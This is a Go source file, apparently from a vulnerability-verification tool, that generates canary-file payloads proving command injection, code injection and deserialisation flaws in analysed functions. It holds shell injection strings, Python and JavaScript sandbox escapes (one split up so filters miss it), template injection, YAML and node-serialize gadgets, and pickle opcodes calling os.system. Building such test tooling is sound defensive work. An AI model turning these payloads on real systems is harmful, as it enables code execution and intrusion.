package generate

import (
	"cmp"
	"fmt"
	"path"
	"slices"
	"strings"

	"proofgate/internal/oracle"
	"proofgate/internal/setup/source"
)

const (
	standInDirectory = "proofgate-bin"
	ordinaryCommand  = "echo ordinary"
)

func (p *plan) planCommand() {
	start, end := p.affixes()
	p.Oracle, p.Benign = oracle.CommandExecution, start+ordinary+end
	isCommand := pattern(`^\s*[\w./-]+ `).MatchString
	command := cmp.Or(p.handed(commandCalls, isCommand), p.built(isCommand))
	command = pattern(`^(\S*sh )?-c `).ReplaceAllString(command, "")
	script := fmt.Sprintf("mkdir -p %s\n[ -e %s ] || echo ordinary >%[2]s\n", path.Dir(p.Benign), p.Benign)
	script = strings.TrimPrefix(script, "mkdir -p .\n")
	switch name := p.attacked().Name; {
	case nameHas(name, "url uri"):
		p.Benign = "https://localhost/" + ordinary + end
	case start+end != "":
	case command == "" && nameHas(name, "cmd command script"):
		p.Benign = ordinaryCommand
	case nameHas(name, "host hostname ip addr address server") || strings.HasPrefix(command, "ping "):
		p.Benign = "127.0.0.1"
	case nameHas(name, "n count number port pid lines size seconds"):
		p.Benign = "1"
	case nameHas(name, "dir directory folder dirname"):
		script = "mkdir -p ordinary\n"
	}
	for _, match := range pattern(`(?:^|[|;&])\s*([a-z][\w.-]*) `).FindAllStringSubmatch(command, -1) {
		if program := match[1]; !among(program, "echo printf cd sh bash touch") && !strings.Contains(script, "/"+program+"\n") {
			p.Script.standIns = true
			script += fmt.Sprintf(`# The sandbox may lack %[1]s or what it needs, so its failure is passed over.
mkdir -p %[2]s
printf '#!/bin/sh\nPATH=${PATH#*:} %[1]s "$@" 2>/dev/null || echo "$@"\n' >%[2]s/%[1]s
chmod +x %[2]s/%[1]s
`, program, standInDirectory)
		}
	}
	if p.source.Language == source.C {
		p.plant(script+"# The command's buffer may have no room for the canary's path.\nln -s \"$1\" _c\n", "{{CANARY}}")
		p.Attacks = []string{";>_c #" + end, "';>_c #" + end, `";>_c #` + end}
	} else {
		p.plant(script)
	}
	p.Attacks = append(p.Attacks, shellAttacks(cmp.Or(p.Given.Benign, p.Benign), end)...)
	switch {
	case p.startsShell():
	case p.Benign == ordinaryCommand:
		// The input chooses the program, which takes no shell.
		p.Attacks = append(p.Attacks, "touch {{CANARY}}")
	case p.hasClass("88"):
		p.attackGap("these attacks need a shell, and the function starts none: write ones that are options of its program")
	}
}

func shellAttacks(start, end string) (attacks []string) {
	for _, attack := range []string{
		"; touch {{CANARY}} #", "$(touch {{CANARY}})", "`>{{CANARY}}`", "'$(touch {{CANARY}})'", `"; touch {{CANARY}} #`,
		"'; touch {{CANARY}} #", "; touch {{CANARY}}; echo ", " | touch {{CANARY}} #", " && touch {{CANARY}} #", "\ntouch {{CANARY}} #",
	} {
		attacks = append(attacks, start+attack+end)
	}
	return attacks
}

func (p *plan) startsShell() bool {
	return p.uses("shell") || slices.Contains(p.fn.Strings(), "-c") ||
		p.calls("system popen getoutput getstatusoutput create_subprocess_shell exec execSync")
}

const commandCalls = `system popen Popen run call check_call check_output getoutput getstatusoutput create_subprocess_shell
	exec execSync spawn spawnSync execFile execFileSync Command CommandContext execl execlp`

func (p *plan) planCode() {
	p.Oracle, p.Benign = oracle.CommandExecution, "1"
	if p.uses("import_module __import__ format_map") && !p.uses("eval exec") {
		p.attackGap("these attacks are expressions, and the function evaluates none: write ones for what it does with the input")
	}
	if p.source.Language == source.JavaScript {
		p.Attacks = javaScriptCodeAttacks()
		code := p.source.Code(p.fn)
		if pattern(`(return|=>)\s+(new\s+)?Function\(`).MatchString(code) && !pattern(`\)\s*(\.call|\.apply)?\(`).MatchString(code) {
			p.Script.gap("%s returns the code without running it: call what runs it, or run it here and add sink: reproducer", p.fn.Name)
		}
		if p.namesMember() {
			p.Benign = "name"
		}
		return
	}
	p.Attacks = pythonCodeAttacks()
	if p.uses("Template from_string render_template_string") {
		p.Attacks = append(p.Attacks, `{{ cycler.__init__.__globals__.os.system("touch {{CANARY}}") }}`, `${open("{{CANARY}}", "w").name}`)
	} else if p.namesMember() {
		p.attackGap("the input names an attribute: start the attacks and the ordinary input with one that exists")
	}
}

func pythonCodeAttacks() []string {
	return []string{
		`open("{{CANARY}}", "w").close()`,
		`__import__("os").system("touch {{CANARY}}")`,
		// This one needs no built-in function.
		`[c for c in ().__class__.__base__.__subclasses__() if c.__name__ == "_wrap_close"][0].__init__.__globals__["system"]("touch {{CANARY}}")`,
		`' + open("{{CANARY}}", "w").name + '`,
		`" + open('{{CANARY}}', 'w').name + "`,
		// The comma ends the body of a lambda, which nothing may call.
		`0, open("{{CANARY}}", "w").close()`,
	}
}

// namesMember reports whether the input is put after a dot.
func (p *plan) namesMember() bool {
	return p.built(func(text string) bool { return strings.Contains(text, "."+source.Input) }) != ""
}

const javaScriptEffect = `process.mainModule.require("fs").writeFileSync("{{CANARY}}", "")`

func javaScriptCodeAttacks() []string {
	return []string{
		javaScriptEffect,
		// This one leaves a vm context, and does not spell out what filters look for.
		`(this || {}).constructor.constructor("return pro" + "cess")().mainModule["req" + "uire"]("fs").writeFileSync("{{CANARY}}", "")`,
		"' + " + javaScriptEffect + " + '",
		`" + ` + strings.ReplaceAll(javaScriptEffect, `"`, "'") + ` + "`,
		"${" + javaScriptEffect + "}",
		// The comma ends a member's name, or the body of an arrow function.
		"name, " + javaScriptEffect,
	}
}

func (p *plan) planDeserialisation() {
	p.Oracle, p.Benign = oracle.CommandExecution, p.ordinaryDocument()
	p.Script.FromFile = slices.ContainsFunc(p.trace.Calls, func(c source.Call) bool {
		return c.Named("open", "Path", "readFile", "readFileSync") && slices.Contains(c.Args, source.Input)
	})
	if !p.Script.FromFile && p.calls("open read_bytes read_text readFile readFileSync") {
		p.gap("the input names a file: have the script write the attack there")
	}
	switch {
	case p.uses("urlsafe_b64decode"):
		p.Script.Encoding = "urlsafe_b64encode"
	case p.uses("b64decode decodebytes standard_b64decode atob") || slices.Contains(p.fn.Strings(), "base64"):
		p.Script.Encoding = "b64encode"
	case p.uses("fromhex unhexlify"):
		p.Script.Encoding = "b16encode"
	}
	p.Script.Compressed = p.uses("zlib")
	switch yaml := strings.Contains(strings.ToLower(p.source.Text), "yaml") && !p.uses("pickle unserialize eval"); {
	case p.source.Language == source.JavaScript && yaml:
		p.Attacks = []string{"? {toString: !!js/function 'function () { " + javaScriptEffect + " }'}\n: 1"}
	case p.source.Language == source.JavaScript:
		p.Attacks = javaScriptCodeAttacks()[:2]
		p.Attacks = append(p.Attacks, `{"name": `+quote("_$$ND_FUNC$$_function () { "+javaScriptEffect+" }()")+"}")
	case yaml:
		p.Attacks = []string{
			`!!python/object/apply:os.system ["touch {{CANARY}}"]`,
			`!!python/object/new:io.FileIO ["{{CANARY}}", "w"]`,
		}
	case p.uses("eval") && !p.uses("pickle"):
		p.planCode()
		p.Benign = p.ordinaryDocument()
	case p.uses("jsonpickle"):
		p.Attacks = []string{`{"py/reduce": [{"py/function": "os.system"}, {"py/tuple": ["touch {{CANARY}}"]}]}`}
	default:
		if p.uses("marshal shelve torch joblib numpy np") {
			p.attackGap("these attacks are pickles: put them in the format that the function reads")
		}
		p.Script.Pickle = true
		p.Script.Stream = !p.Script.FromFile && p.calls("load Unpickler") && !p.uses("BytesIO")
		p.Attacks = []string{"cos\nsystem\n(Vtouch {{CANARY}}\ntR.", "cbuiltins\nopen\n(V{{CANARY}}\nVw\ntR.", "cio\nFileIO\n(V{{CANARY}}\nVw\ntR."}
	}
}

// ordinaryDocument is JSON, and so YAML too, with the keys that the function may look up.
func (p *plan) ordinaryDocument() string {
	members := []string{`"name": "ordinary"`}
	for _, match := range pattern(`\[["'](\w+)["']\]`).FindAllStringSubmatch(p.source.Code(p.fn), -1) {
		if member := quote(match[1]) + `: "ordinary"`; !slices.Contains(members, member) {
			members = append(members, member)
		}
	}
	return "{" + strings.Join(members, ", ") + "}"
}
